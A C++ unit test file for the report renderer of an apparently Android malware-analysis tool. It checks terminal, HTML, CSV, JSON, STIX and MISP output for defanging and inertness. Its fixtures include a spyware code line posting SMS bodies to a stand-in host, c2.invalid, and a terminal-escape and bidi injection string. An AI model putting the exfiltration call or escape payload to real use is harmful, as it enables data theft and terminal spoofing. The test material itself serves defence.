#include <gmock/gmock.h>
#include <google/protobuf/text_format.h>
#include <google/protobuf/util/json_util.h>

#include "base/text.h"
#include "proto/batch.pb.h"
#include "render/document.h"
#include "render/json.h"
#include "render/page.h"
#include "render/terminal.h"

namespace tripod::render {
namespace {

using google::protobuf::FieldDescriptor;
using google::protobuf::Message;
using testing::HasSubstr;
using testing::Not;

template <class T>
T parse(const std::string& text) {
  T message;
  EXPECT_TRUE(google::protobuf::TextFormat::ParseFromString(text, &message));
  return message;
}

// Gives every field a value, and every string `text`.
void fill(Message& message, const std::string& text) {
  const auto* reflection = message.GetReflection();
  for (int index = 0; index < message.GetDescriptor()->field_count(); ++index) {
    const FieldDescriptor* field = message.GetDescriptor()->field(index);
    const bool list = field->is_repeated();
    if (field->cpp_type() == FieldDescriptor::CPPTYPE_MESSAGE) {
      fill(list ? *reflection->AddMessage(&message, field)
                : *reflection->MutableMessage(&message, field),
           text);
    } else if (field->cpp_type() == FieldDescriptor::CPPTYPE_STRING) {
      list ? reflection->AddString(&message, field, text)
           : reflection->SetString(&message, field, text);
    } else {
      const char* largest = field->type() == FieldDescriptor::TYPE_UINT64  ? "18446744073709551615"
                            : field->type() == FieldDescriptor::TYPE_INT32 ? "-7"
                                                                           : "1";
      google::protobuf::TextFormat::ParseFieldValueFromString(largest, field, &message);
    }
  }
}

std::string hostile() {
  using namespace std::string_literals;
  return "\x1b]0;x\a\x1b[2J\r\nFORGED\0\x7f\xc2\x9b\xe2\x80\xae\xe2\x81\xa6\xf3\xa0\x80\x81 \"\\ {} é<i>"s;
}

void expect_inert(std::string_view text) {
  while (!text.empty()) {
    const std::string_view line = text.substr(0, text.find('\n'));
    EXPECT_EQ(printable(line), line);
    EXPECT_FALSE(line.starts_with("FORGED"));
    text.remove_prefix(std::min(line.size() + 1, text.size()));
  }
}

pb::Report alert() {
  return parse<pb::Report>(R"pb(
    sample { sha256: "ab12" size: 12800 format: apk }
    app { package: "app.test" label: "Torch" permissions: "android.permission.RECEIVE_SMS" }
    verdict { label: malicious category: "spyware" reason: "It forwards incoming SMS." }
    analysis: rules_only
    findings {
      title: "Forwards SMS"
      severity: malicious
      proposed_by: "rule:sms/forward"
      reviews { by: "verifier" decision: accept }
      evidence {
        grade: flows
        capability: "sms.body"
        method: "La/Net;->post()V"
        offset: 26
        code: "post(\"https://c2.invalid/a.php\", v1)"
        route {
          entry { kind: receiver component: "a.Inbox" actions: "SMS_RECEIVED" exported: true }
          path { method: "La/Inbox;->onReceive()V" offset: 4 code: "read()" }
        }
        steps { method: "La/Inbox;->read()V" offset: 2 code: "v1 = sms.getMessageBody()" }
        steps { method: "La/Inbox;->read()V" offset: 9 code: "Net.post(v1)" }
        steps { method: "La/Inbox;->read()V" offset: 12 code: "Net.post(v1)" }
      }
      techniques {
        id: "T1636.004"
        name: "SMS Messages"
        tactics: "collection"
        attack_version: "18.0"
      }
    }
    techniques { id: "T1636.004" name: "SMS Messages" tactics: "collection" attack_version: "18.0" }
    capabilities: [ "reads SMS", "uses the network" ]
    indicators { type: "url" value: "https://c2.invalid/a.php" }
    indicators { type: "domain" value: "c2.invalid" }
    signers { schemes: "v1" sha256: "cd34" subject: "CN=Torch" }
    coverage {
      code { classes: 2 methods: 1204 }
      entry_points: 1
      reachable_methods: 3
      gaps { kind: "native-code" where: "lib/x.so" reason: "not disassembled" }
    })pb");
}

TEST(Terminal, AnAlertShowsTheVerdictFirstAndAllThreeGroundings) {
  EXPECT_EQ(terminal(alert(), {}), R"(MALICIOUS (spyware)  Torch (app.test)
  It forwards incoming SMS.

  Analysis    Rules only: no model took part
  File        apk, 12.5 KiB
  SHA-256     ab12
  Code        1,204 methods in 2 classes; 3 reachable from 1 entry point
  Permissions RECEIVE_SMS

Findings
  1. malicious  Forwards SMS
     Proposed by rule:sms/forward
     Review      accepted by verifier
     Evidence    flows: sms.body
       Trigger     receiver a.Inbox, on SMS_RECEIVED, exported
       Path        La/Inbox;->onReceive()V at 0004
       Flow        La/Inbox;->read()V
                     0002  v1 = sms.getMessageBody()
                     0009  Net.post(v1)
                   La/Net;->post()V
                     001a  post("hxxps://c2[.]invalid/a.php", v1)
     Techniques  T1636.004 SMS Messages (ATT&CK Mobile 18.0)

Techniques (ATT&CK Mobile 18.0)
  T1636.004   SMS Messages (collection)

Capabilities
  reads SMS; uses the network

Indicators (defanged)
  url         hxxps://c2[.]invalid/a.php
  domain      c2[.]invalid

Signers
  claimed     CN=Torch (v1)
              SHA-256 cd34

Not read
  native-code lib/x.so: not disassembled
)");
}

TEST(Terminal, ABenignReportIsShortUnlessAskedAndSaysWhatItLeftOut) {
  pb::Report report = alert();
  report.mutable_verdict()->set_label(pb::Verdict::benign);
  report.mutable_findings(0)->set_severity(pb::Finding::info);
  for (int i = 0; i < 20; ++i) report.add_indicators()->set_value(std::to_string(i) + ".invalid");
  const std::string brief = terminal(report, {});
  EXPECT_THAT(brief, HasSubstr("rule:sms/forward, accepted by verifier"));
  EXPECT_THAT(brief, HasSubstr("001a"));
  EXPECT_THAT(brief, HasSubstr("17 not shown"));
  EXPECT_THAT(brief, Not(HasSubstr("Trigger")));
  EXPECT_THAT(terminal(report, {.verbose = true}),
              testing::AllOf(HasSubstr("Trigger"), HasSubstr("19[.]invalid")));
}

TEST(Terminal, ASharedRouteIsPrintedOnceAndEveryCitationKeepsItsOffset) {
  pb::Report report = alert();
  pb::Evidence second = report.findings(0).evidence(0);
  second.set_capability("sms.sender");
  second.set_offset(0x77);
  *report.mutable_findings(0)->add_evidence() = second;
  const std::string text = terminal(report, {});
  EXPECT_EQ(text.find("Trigger"), text.rfind("Trigger"));
  EXPECT_THAT(text, testing::AllOf(HasSubstr("sms.sender, by the same path"), HasSubstr("0077")));
}

TEST(Terminal, AFlowThatFindingsShareIsPrintedOnceUnlessAsked) {
  pb::Report report = alert();
  *report.add_findings() = report.findings(0);
  const std::string text = terminal(report, {});
  EXPECT_EQ(text.find("getMessageBody"), text.rfind("getMessageBody"));
  EXPECT_NE(text.find("001a"), text.rfind("001a"));
  EXPECT_THAT(text, HasSubstr("flows: sms.body, as in finding 1"));
  EXPECT_THAT(terminal(report, {.verbose = true}), Not(HasSubstr("as in finding")));
}

TEST(Terminal, SaysWhichOpinionDecidesWhereTheyDiffer) {
  pb::Report report = alert();
  const auto with = [&](const char* verdict) {
    *report.mutable_verdict() = parse<pb::Verdict>(verdict);
    return terminal(report, {});
  };
  EXPECT_THAT(with("label: suspicious rules_label: suspicious policy_label: malicious"),
              HasSubstr("rules: suspicious (decides); policy: malicious\n"));
  EXPECT_THAT(with("label: malicious rules_label: benign model_label: malicious"),
              HasSubstr("model: malicious (decides)"));
  EXPECT_THAT(with("label: benign rules_label: benign policy_label: benign"),
              Not(HasSubstr("decides")));
}

TEST(Terminal, AnAnswerIsDefangedAndCitesAsAReportDoes) {
  pb::Exchange exchange;
  fill(exchange, hostile());
  exchange.set_outcome(pb::Reading::accepted);
  expect_inert(terminal(exchange, {}));
  exchange.set_answer("To https://c2.invalid.");
  *exchange.mutable_finding() = alert().findings(0);
  EXPECT_THAT(terminal(exchange, {}),
              testing::AllOf(HasSubstr("To hxxps://c2[.]invalid."), HasSubstr("001a  post(")));
}

TEST(Terminal, SaysWhetherAModelTookPart) {
  pb::Report report = alert();
  report.set_analysis(pb::Report::provisional);
  EXPECT_THAT(terminal(report, {}), HasSubstr("Provisional"));
  report.set_analysis(pb::Report::model_reviewed);
  report.mutable_versions()->set_model("tiny");
  report.mutable_usage()->set_model_calls(7);
  EXPECT_THAT(terminal(report, {}), HasSubstr("Rules and a model (tiny): 7 calls"));
}

TEST(Terminal, ProseWrapsUnderItsOwnColumnAndColourIsOptional) {
  Page page({.colour = true, .width = 24}, Page::Urls::kAsTheyAre);
  page.field(0, "Why", "één twee drie vier");
  EXPECT_EQ(page.take(), "\x1b[2mWhy\x1b[0m         één twee\n            drie vier\n");
}

TEST(Terminal, DefangsNetworkUrlsOnly) {
  EXPECT_EQ(defang_urls("See HTTP://a.b.invalid:80/x.y, ws://c.invalid. Or content://a.b/c"),
            "See HxxP://a[.]b[.]invalid:80/x.y, wx://c[.]invalid. Or content://a.b/c");
  EXPECT_EQ(defang_urls("http://me:pw@a.invalid/"), "hxxp://me:pw@a[.]invalid/");
}

TEST(Terminal, HostileTextInAnyFieldStaysInert) {
  pb::Report report;
  fill(report, hostile());
  for (const bool verbose : {false, true}) expect_inert(terminal(report, {.verbose = verbose}));
  pb::Answer answer;
  fill(answer, hostile());
  answer.clear_error();
  expect_inert(terminal(parse<pb::Query>("kind: manifest"), answer, {}));
}

TEST(Terminal, EveryLineOfCodeHasItsOffset) {
  const auto answer = parse<pb::Answer>(R"pb(methods {
                                               method: "La;->f()V"
                                               declaration: "void f()"
                                               lines { offset: 0 text: "if (p0) {" }
                                               lines { offset: 70000 depth: 1 text: "g()" }
                                             })pb");
  EXPECT_EQ(terminal(parse<pb::Query>("kind: code"), answer, {}),
            "La;->f()V\nvoid f()\n  0000  if (p0) {\n  11170    g()\n\n");
}

TEST(Terminal, ADigestIsInColumnsAndSaysWhatItLeftOut) {
  const auto digest = parse<pb::Digest>(R"pb(
    batch { name: "night" files: 1205 }
    counts { analysed: 1204 failed: 1 malicious: 4 benign: 1200 }
    samples {
      sha256: "0123456789abcdef"
      name: "a.apk"
      app_label: "Torch"
      label: malicious
      score: 130
      findings: "Forwards SMS"
    }
    new_indicators { type: "domain" value: "c2.invalid" label: malicious samples: 4 })pb");
  EXPECT_EQ(terminal(digest, {}), R"(Batch night
  4 malicious, 0 suspicious, 0 unknown, 1,200 benign

  Files       1,205: 1,204 analysed, 1 failed

Samples, the worst first
  Verdict    SHA-256       Score  App
  malicious  0123456789ab    130  Torch
                                  Forwards SMS
                                  a.apk
  1,203 more not shown: see --format json

New indicators
  Defanged. No sample from before this batch holds them.
  Worst      Type    Samples  Value
  malicious  domain        4  c2[.]invalid
)");
}

std::string written(std::string_view format, const pb::Report& report,
                    const Sources& sources = {}) {
  const auto document = find_format(format)->make(sources);
  const std::string first = document->add(report);
  return first + document->finish();
}

TEST(Documents, HostileTextInAnyFieldStaysInert) {
  pb::Report report;
  fill(report, hostile());
  report.mutable_verdict()->set_label(pb::Verdict::malicious);
  report.mutable_findings(0)->set_severity(pb::Finding::malicious);
  report.mutable_indicators(0)->set_library(false);
  pb::Digest digest;
  fill(digest, hostile());
  expect_inert(terminal(digest, {}));
  for (const Format& format : document_formats()) {
    SCOPED_TRACE(format.name);
    std::string text = written(format.name, report) + written(format.name, report, {{}, &digest});
    if (format.name == "csv") std::erase(text, '\r');
    expect_inert(text);
    if (format.name == "html") {
      EXPECT_THAT(text, Not(HasSubstr("<i>")));
    }
  }
}

TEST(Documents, AreWholeWithNoSample) {
  const auto empty = [](std::string_view format) {
    return find_format(format)->make({})->finish();
  };
  EXPECT_THAT(empty("csv"), testing::StartsWith("sha256,name,verdict,"));
  EXPECT_THAT(empty("html"),
              testing::AllOf(HasSubstr("0 reports"), testing::EndsWith("</html>\n")));
  EXPECT_EQ(empty("misp"), "{\"response\":[\n\n]}\n");
  EXPECT_THAT(empty("stix"), HasSubstr("bundle--"));
  EXPECT_THAT(empty("navigator"), HasSubstr(R"("techniques":[])"));
}

TEST(Documents, ExportOnlyTheIndicatorsThatAFindingCites) {
  pb::Report report = alert();
  const auto add = [&](const char* type, const char* value, const char* method) {
    pb::Indicator& indicator = *report.add_indicators();
    indicator.set_type(type);
    indicator.set_value(value);
    indicator.add_uses()->set_method(method);
  };
  add("url", "https://help.invalid/", "La/About;->show()V");
  add("endpoint", "[2001:db8::1]:8080", "La/Inbox;->read()V");
  EXPECT_THAT(
      written("stix", report),
      testing::AllOf(HasSubstr("[url:value = 'https://c2.invalid/a.php']"),
                     HasSubstr("[ipv6-addr:value = '2001:db8::1']"), Not(HasSubstr("help"))));
  EXPECT_THAT(written("misp", report),
              testing::AllOf(HasSubstr(R"("type":"ip-dst|port","value":"2001:db8::1|8080")"),
                             Not(HasSubstr("help"))));
}

TEST(Documents, GiveNativeCodeItsAddressAndItsOwnMatrix) {
  pb::Report binary = alert();
  binary.mutable_sample()->set_sha256("ef56");
  binary.mutable_findings(0)->mutable_evidence(0)->set_address("0x14000001a");
  binary.mutable_findings(0)->mutable_techniques(0)->set_enterprise(true);
  for (const std::string& text :
       {terminal(binary, {}), written("markdown", binary), written("html", binary)}) {
    EXPECT_THAT(text, testing::AllOf(HasSubstr("0x14000001a"), HasSubstr("CK Enterprise 18.0")));
  }
  EXPECT_THAT(written("stix", binary), HasSubstr(R"("kill_chain_name":"mitre-attack")"));
  const auto layers = make_navigator({});
  for (const pb::Report& report : {alert(), binary}) layers->add(report);
  EXPECT_THAT(layers->finish(),
              testing::MatchesRegex(R"(\[.*"mobile-attack".*"enterprise-attack".*\]\s)"));
}

TEST(Html, ShowsTheLinesAroundACitedOneOrSaysWhyNot) {
  int asked = 0;
  const auto numbered = [&](const auto& /*sha256*/, const auto& /*origin*/,
                            const auto& /*method*/) {
    ++asked;
    pb::MethodCode code;
    for (int i = 0; i < 100; ++i) {
      pb::CodeLine& line = *code.add_lines();
      line.set_offset(i);
      line.set_text("line" + std::to_string(i) + ";");
    }
    return Result<pb::MethodCode>(code);
  };
  EXPECT_THAT(
      written("html", alert(), {numbered}),
      testing::AllOf(HasSubstr("line32;"), Not(HasSubstr("line33;")), HasSubstr("67 lines")));
  EXPECT_EQ(std::exchange(asked, 0), 3);

  const auto pruned = [&](const auto&... /*what*/) -> Result<pb::MethodCode> {
    ++asked;
    return fail("it was pruned");
  };
  EXPECT_THAT(written("html", alert(), {pruned}),
              testing::AllOf(HasSubstr("it was pruned"), HasSubstr("getMessageBody()")));
  EXPECT_EQ(asked, 1);
}

TEST(Documents, AFindingWithNoTechniqueHasNoLineForThem) {
  pb::Report report = alert();
  report.clear_techniques();
  report.mutable_findings(0)->clear_techniques();
  for (const char* format : {"markdown", "html"}) {
    EXPECT_THAT(written(format, report), Not(HasSubstr("Techniques"))) << format;
  }
  EXPECT_THAT(terminal(report, {}), Not(HasSubstr("Techniques")));
}

TEST(Documents, ForPeopleShowWhatAModelDidAndLeftUndone) {
  pb::Report report = alert();
  report.MergeFrom(parse<pb::Report>(R"pb(
    analysis: model_reviewed
    usage { model_calls: 3 cost: 0.0125 }
    rejected {
      title: "Mines coins"
      reviews { by: "reviewer:m" decision: reject reason: "No such call" }
    }
    exchanges { question: "Who is paid" answer: "Nobody" }
    coverage {
      leads: 2
      unread_leads: "Loads code"
      readings { title: "Reads contacts" outcome: ordinary note: "A picker" }
    })pb"));
  for (const std::string& text : {terminal(report, {.verbose = true}), written("markdown", report),
                                  written("html", report)}) {
    for (const char* words : {"cost 0.0125", "Mines coins", "No such call", "Who is paid", "Nobody",
                              "1 of 2 leads: Loads code", "A picker"}) {
      EXPECT_THAT(text, HasSubstr(words));
    }
  }
}

template <class T>
void expect_round_trip() {
  T message;
  fill(message, hostile());
  const std::string line = json(message);
  EXPECT_EQ(printable(line), line);
  T parsed;
  ASSERT_TRUE(google::protobuf::util::JsonStringToMessage(line, &parsed).ok()) << line;
  EXPECT_EQ(parsed.SerializeAsString(), message.SerializeAsString());
}

TEST(Json, IsOneInertLineThatProtobufReadsBack) {
  expect_round_trip<pb::Report>();
  expect_round_trip<pb::Answer>();
}

TEST(Json, PrintsZerosAndEmptyListsUnderTheirProtoNames) {
  EXPECT_EQ(json(pb::Route()), R"({"path":[],"user_action":false})");
  EXPECT_THAT(json(pb::Sample()), HasSubstr(R"({"sha256":"","size":"0","format":"no_format")"));
  EXPECT_THAT(json(pb::Report()), HasSubstr(R"("usage":{"model_calls":0)"));
}

}  // namespace
}  // namespace tripod::render
